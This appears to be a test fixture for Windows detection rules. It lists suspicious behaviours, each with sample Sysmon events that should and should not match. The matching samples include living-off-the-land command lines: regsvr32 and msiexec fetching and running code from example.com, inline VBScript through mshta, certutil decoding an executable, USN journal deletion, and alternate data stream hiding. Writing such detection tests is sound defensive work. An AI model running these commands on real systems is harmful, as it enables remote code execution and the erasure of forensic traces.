A signed Windows program ran a remote or inline script:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\regsvr32.exe', CommandLine: 'regsvr32 /s /n /u /i:http://example.com/a.sct scrobj.dll'}
    - {EventID: 1, Image: 'C:\Windows\System32\mshta.exe', CommandLine: 'mshta.exe vbscript:Close(Execute("x"))'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\wmic.exe', CommandLine: 'wmic os get /format:list'}

Rundll32 was used to start other code:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\rundll32.exe', CommandLine: 'rundll32.exe pcwutl.dll,LaunchApplication calc.exe'}
    - {EventID: 1, Image: 'C:\Windows\System32\rundll32.exe', CommandLine: 'rundll32.exe C:\Users\Public\a.dll,Go'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\rundll32.exe', CommandLine: 'rundll32.exe C:\Windows\system32\shell32.dll,Control_RunDLL timedate.cpl'}

A signed Windows program ran a file from a user's folder:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\regsvr32.exe', CommandLine: 'regsvr32 /s C:\Users\a\AppData\Local\Temp\a.dll'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\regsvr32.exe', CommandLine: 'regsvr32 /s "C:\Program Files\Vendor\a.dll"'}

A Windows utility was used to start another program:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\cmstp.exe', CommandLine: 'cmstp.exe /s C:\t\a.inf'}
    - {EventID: 1, Image: 'C:\Windows\System32\msiexec.exe', CommandLine: 'msiexec /q /i http://example.com/a.msi'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\msiexec.exe', CommandLine: 'msiexec /i C:\Windows\Installer\a.msi /qn'}

A file was decoded with certutil:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\certutil.exe', CommandLine: certutil -decode a.txt a.exe}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\certutil.exe', CommandLine: certutil -hashfile a.exe SHA256}

A script engine was loaded to run a scriptlet or stylesheet:
  match:
    - {EventID: 7, Image: 'C:\Windows\System32\regsvr32.exe', ImageLoaded: 'C:\Windows\System32\scrobj.dll'}
  miss:
    - {EventID: 7, Image: 'C:\Windows\System32\cscript.exe', ImageLoaded: 'C:\Windows\System32\scrobj.dll'}

A program with the name of a system program ran from elsewhere:
  match:
    - {EventID: 1, Image: 'C:\Users\a\svchost.exe', CommandLine: 'C:\Users\a\svchost.exe'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\SysWOW64\svchost.exe', CommandLine: 'C:\Windows\SysWOW64\svchost.exe -k x'}

A renamed Windows tool was run:
  match:
    - {EventID: 1, Image: 'C:\t\a.exe', OriginalFileName: PowerShell.EXE}
  miss:
    - {EventID: 1, Image: 'C:\t\PsExec64.exe', OriginalFileName: psexec.c}

A Windows shell or script host was copied:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd /c copy C:\Windows\System32\cmd.exe C:\t\a.exe'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd /c copy a.txt b.txt'}

A program disguised as a document was run:
  match:
    - {EventID: 1, Image: 'C:\Users\a\bill.pdf.exe', CommandLine: 'C:\Users\a\bill.pdf.exe'}
  miss:
    - {EventID: 1, Image: 'C:\Tools\pdf.exe', CommandLine: 'C:\Tools\pdf.exe'}

A core Windows process had the wrong parent:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\svchost.exe', CommandLine: svchost.exe, ParentImage: 'C:\Users\a\x.exe'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\svchost.exe', CommandLine: svchost.exe -k netsvcs, ParentImage: 'C:\Windows\System32\services.exe'}

A library was loaded from a place where it does not belong:
  match:
    - {EventID: 7, Image: 'C:\Users\a\x\app.exe', ImageLoaded: 'C:\Users\a\x\version.dll', Signed: false}
  miss:
    - {EventID: 7, Image: 'C:\Users\a\x\app.exe', ImageLoaded: 'C:\Windows\System32\version.dll', Signed: true}

A library that Windows looks for but lacks was planted:
  match:
    - {EventID: 11, TargetFilename: 'C:\Windows\System32\wlbsctrl.dll'}
  miss:
    - {EventID: 11, TargetFilename: 'C:\Windows\System32\version.dll'}

Code was hidden in or run from an alternate data stream:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd /c type a.exe > b.txt:a.exe'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd /c more < a.txt:Zone.Identifier'}

A file was hidden as a system file:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\attrib.exe', CommandLine: 'attrib +h +s C:\Users\a\x.exe'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\attrib.exe', CommandLine: 'attrib -r C:\a.txt'}

The time of a program or script was set back:
  match:
    - {EventID: 2, Image: 'C:\Users\Public\a.exe', TargetFilename: 'C:\Windows\a.dll'}
  miss:
    - {EventID: 2, Image: 'C:\Windows\System32\msiexec.exe', TargetFilename: 'C:\Windows\a.dll'}

A command forged file times or erased traces:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\fsutil.exe', CommandLine: 'fsutil usn deletejournal /D C:'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\fsutil.exe', CommandLine: 'fsutil usn queryjournal C:'}

A document or a Windows utility wrote a program:
  match:
    - {EventID: 11, Image: 'C:\Windows\System32\certutil.exe', TargetFilename: 'C:\t\a.exe'}
  miss:
    - {EventID: 11, Image: 'C:\Office\WINWORD.EXE', TargetFilename: 'C:\t\a.docx'}

A program was written under a false name or to a hiding place:
  match:
    - {EventID: 11, TargetFilename: 'C:\Users\a\bill.pdf.exe'}
  miss:
    - {EventID: 11, TargetFilename: 'C:\Users\a\AppData\Roaming\Microsoft\Windows\Recent\bill.pdf.lnk'}

A script or a user's program wrote a library among the system's:
  match:
    - {EventID: 11, Image: 'C:\Windows\System32\cmd.exe', TargetFilename: 'C:\Windows\System32\a.dll'}
  miss:
    - {EventID: 11, Image: 'C:\Windows\System32\msiexec.exe', TargetFilename: 'C:\Windows\System32\a.dll'}

Code was stored in the registry:
  match:
    - {EventID: 13, TargetObject: 'HKU\S\Software\a', Details: TVqQAAMAAAAEAAAA}
  miss:
    - {EventID: 13, TargetObject: 'HKU\S\Software\a', Details: TV settings}

A scheduled task was hidden, or a malware scanner unregistered:
  match:
    - {EventID: 12, EventType: DeleteValue, Image: 'C:\Windows\System32\reg.exe', TargetObject: 'HKLM\S\TaskCache\Tree\a\SD'}
  miss:
    - {EventID: 12, EventType: DeleteValue, Image: 'C:\Windows\System32\svchost.exe', TargetObject: 'HKLM\S\TaskCache\Tree\a\SD'}
